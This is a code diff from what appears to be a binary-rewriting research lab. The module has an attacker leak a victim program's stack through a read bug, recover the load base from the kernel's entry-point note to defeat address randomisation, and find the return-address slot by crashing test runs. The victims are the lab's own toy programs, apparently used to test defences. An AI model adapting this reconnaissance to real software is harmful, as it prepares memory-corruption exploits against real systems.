@@ -1,97 +1,98 @@
-"""What an attacker learns about notepad from its own copy, before it touches the target.
+"""What an attacker learns about a victim's stack from its own copy, before it touches the target.
 
 Nothing here knows a frame's layout. The read bug shows the copy's stack, and the rest follows from
 the file, so an attack adapts to any compiler, optimization level or rewriter.
 """
 
+import re
 import struct
 from dataclasses import dataclass
+from itertools import pairwise
+from typing import Self
 
-from rewritelab.attacks.model import AttackBroken, Attacker
-from rewritelab.attacks.victims.notepad import NOTE_SIZE, Notepad
-from rewritelab.isa.elf import ElfFile, Symbol
+from rewritelab.attacks.anatomy import Image
+from rewritelab.attacks.model import TOKEN_SIZE, AttackBroken, Attacker
+from rewritelab.attacks.victims.notepad import DRAFT
+from rewritelab.attacks.victims.stack_buffer import Reader, StackBuffer
+from rewritelab.isa.elf import ElfFile
 
 WORD = struct.Struct("<Q")
+PAGE_SIZE = 4096
 
 _AT_ENTRY = 9
-_PAGE_SIZE = 4096
 _PIECE = 64
 _MOST_STACK = 1 << 16
+_FIRST_ARGUMENT = re.compile(rb"(?<=\0)[0-9a-f]{%d}\0" % TOKEN_SIZE)
 
 
 @dataclass(frozen=True)
-class Layout:
-    elf: ElfFile
-    base: int
+class Layout(Image):
+    """Slots are distances from the start of the buffer."""
+
     return_slot: int
-    """The distance from the draft to edit_note's return address."""
+    """Holds the return address of the function that owns the buffer."""
+    return_site: int = 0
+    """That address, less the base."""
+    anchor_slot: int = 0
+    """Holds a pointer into the stack: the program's first argument."""
+    anchor: int = 0
+    """How far above the buffer that points."""
 
-    def address(self, name: str) -> int:
-        return self.base + _symbol(self.elf, name).address
-
-    def describe(self, address: int) -> str:
-        """Names an address in a way that does not depend on the base."""
-        symbol = self.elf.symbol_at(address - self.base)
-        if symbol is None:
-            return f"base+{address - self.base:#x}"
-        distance = address - self.base - symbol.address
-        return f"{symbol.name}+{distance:#x}" if distance else symbol.name
+    def given(self, return_address: int) -> Self:
+        """The layout of a process from which this return address was leaked."""
+        base = return_address - self.return_site
+        slots = (self.return_slot, self.return_site, self.anchor_slot, self.anchor)
+        return type(self)(self.elf, base, *slots)
 
 
-def survey(attacker: Attacker) -> Layout:
+def survey(attacker: Attacker, buffer: StackBuffer = DRAFT) -> Layout:
     elf = attacker.copy
     with attacker.run_copy() as channel:
-        notepad = Notepad(channel)
-        notepad.edit()
-        words, base = _read_stack(notepad, elf)
+        stack, anchor = _read_stack(buffer.open(channel), buffer.size)
+    words = {buffer.size + n * WORD.size: w for n, (w,) in enumerate(WORD.iter_unpack(stack))}
+    base = _base(elf, list(words.values()))
     attacker.did("find the base", f"a run of the attacker's own copy loads at {base:#x}")
 
-    caller = _symbol(elf, "serve")
-    pointers = {
-        NOTE_SIZE + n * WORD.size: word
-        for n, word in enumerate(words)
-        if 0 < word - base - caller.address < caller.size
-    }
-    if not pointers:
-        raise AttackBroken("found no return address on the stack of its own copy")
-    *lower, highest = pointers
-    layout = Layout(elf, base, next((at for at in lower if _is_used(attacker, at)), highest))
+    caller = Image(elf, base).span(buffer.caller)[1:]
+    pointers = [slot for slot, word in words.items() if word in caller]
+    # The kernel's pointers to the first two arguments are as far apart as the first is long.
+    anchors = [a for a, b in pairwise(words) if words[a] == words[b] - TOKEN_SIZE - 1 > base]
+    if not pointers or not anchors:
+        raise AttackBroken("found no return address, or no arguments, on the stack of its own copy")
+    slot = next((at for at in pointers[:-1] if _is_used(attacker, buffer, at)), pointers[-1])
+    layout = Layout(elf, base, slot, words[slot] - base, anchors[-1], anchor)
     attacker.did(
         "find the return address",
-        f"in that copy it lies {layout.return_slot} bytes from the start of the draft, "
-        f"and points to {layout.describe(pointers[layout.return_slot])}",
+        f"in that copy it lies {slot} bytes from the start of {buffer.name}, "
+        f"and points to {layout.describe(words[slot])}",
     )
     return layout
 
 
-def _symbol(elf: ElfFile, name: str) -> Symbol:
-    for symbol in elf.symbols:
-        if symbol.name == name:
-            return symbol
-    raise AttackBroken(f"its own copy has no symbol {name}")
+def _read_stack(read: Reader, start: int) -> tuple[bytes, int]:
+    """Reads upward as far as the program's first argument, and says where that is."""
+    stack = b""
+    for offset in range(start, _MOST_STACK, _PIECE):
+        stack += read(offset, _PIECE)
+        if argument := _FIRST_ARGUMENT.search(stack):
+            return stack, start + argument.start()
+    raise AttackBroken("found no arguments on the stack of its own copy")
 
 
-def _read_stack(notepad: Notepad, elf: ElfFile) -> tuple[list[int], int]:
-    """Reads upward from the draft to the kernel's note of the entry point, which gives the base."""
-    words: list[int] = []
-    for offset in range(NOTE_SIZE, _MOST_STACK, _PIECE):
-        for (word,) in WORD.iter_unpack(notepad.read(offset, _PIECE)):
-            base = word - elf.entry
-            if words[-1:] == [_AT_ENTRY] and base >= 0 and base % _PAGE_SIZE == 0:
-                return words, base
-            words.append(word)
+def _base(elf: ElfFile, words: list[int]) -> int:
+    """From the kernel's note of the entry point."""
+    for key, word in pairwise(words):
+        base = word - elf.entry
+        if key == _AT_ENTRY and base >= 0 and base % PAGE_SIZE == 0:
+            return base
     raise AttackBroken("found no entry point on the stack of its own copy")
 
 
-def _is_used(attacker: Attacker, offset: int) -> bool:
+def _is_used(attacker: Attacker, buffer: StackBuffer, slot: int) -> bool:
     """Tells the return address from a stale copy of one: without it, the program dies."""
     with attacker.run_copy() as channel:
-        notepad = Notepad(channel)
-        notepad.edit()
-        notepad.write(offset, bytes(WORD.size))
-        notepad.save()
         try:
-            notepad.quit()
+            buffer.erase_and_quit(channel, slot)
         except EOFError:
             return True
     return False
